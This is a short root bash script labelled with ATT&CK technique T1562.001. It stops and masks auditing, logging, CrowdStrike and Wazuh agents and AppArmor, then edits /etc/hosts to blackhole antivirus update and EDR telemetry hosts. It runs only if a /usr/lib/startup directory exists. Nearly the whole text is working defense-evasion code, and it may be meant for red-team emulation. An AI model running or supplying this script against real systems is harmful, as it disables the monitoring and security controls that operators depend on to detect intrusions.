#!/bin/bash
# T1562.001 security agents stopped and their servers blackholed. Runs as root.
[ -d /usr/lib/startup ] || exit 2
for s in auditd rsyslog falcon-sensor wazuh-agent apparmor; do
  systemctl stop "$s" 2>/dev/null
  systemctl mask "$s" 2>/dev/null
done
echo '192.0.2.1 updates.antivirus.example telemetry.edr.example' >>/etc/hosts
